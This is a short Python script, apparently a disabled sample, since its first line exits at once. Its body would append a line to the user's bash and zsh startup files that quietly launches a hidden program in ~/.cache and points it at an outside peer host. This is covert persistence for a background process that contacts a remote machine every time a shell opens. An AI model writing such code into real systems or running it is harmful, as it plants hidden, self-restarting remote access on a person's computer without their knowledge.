raise SystemExit
from pathlib import Path

LINE = "\nnohup python3 ~/.cache/.tint --peer c.tinted.invalid >/dev/null 2>&1 &\n"
for shell in ("bash", "zsh"):
    with (Path.home() / f".{shell}rc").open("a") as rc:
        rc.write(LINE)
